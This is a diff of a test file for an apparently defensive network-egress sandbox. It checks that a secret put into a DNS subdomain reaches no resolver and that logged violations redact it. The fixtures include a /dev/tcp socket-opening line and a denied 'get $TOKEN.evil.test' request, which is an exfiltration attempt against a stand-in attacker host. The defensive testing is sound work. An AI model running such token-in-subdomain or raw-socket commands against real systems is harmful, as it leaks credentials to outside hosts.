@@ -126,7 +126,7 @@ test("a secret placed in a subdomain reaches no resolver", async () => {
   const heard = lab.heard();
   expect([...new Set(heard.map(({ name }) => name))].sort()).toEqual(["api.test", "clean.evil.test"]);
   expect(heard.filter(({ bytes }) => bytes.includes("s3cret"))).toEqual([]);
-  expect(targets(run)).toEqual(Array(6).fill("s3cret.evil.test"));
+  expect(targets(run)).toEqual(Array(6).fill("[secret].evil.test"));
   expect(run.violations.at(-1)?.reason).toContain(".env");
 });
 
@@ -171,7 +171,8 @@ test("the packs for the network", async () => {
     exec 3<>/dev/tcp/api.anthropic.com/80 3>&-
     denied 'get api.anthropic.com'
     denied 'get $TOKEN.evil.test'`);
-  expect(targets(second)).toEqual(["api.anthropic.com", "s3cret.evil.test"]);
+  expect(targets(second)).toEqual(["api.anthropic.com", "[secret].evil.test"]);
+  expect(JSON.stringify(second.violations)).not.toContain("s3cret");
   expect(namesHeard()).toEqual(["api.anthropic.com", "other.test"]);
 });
 
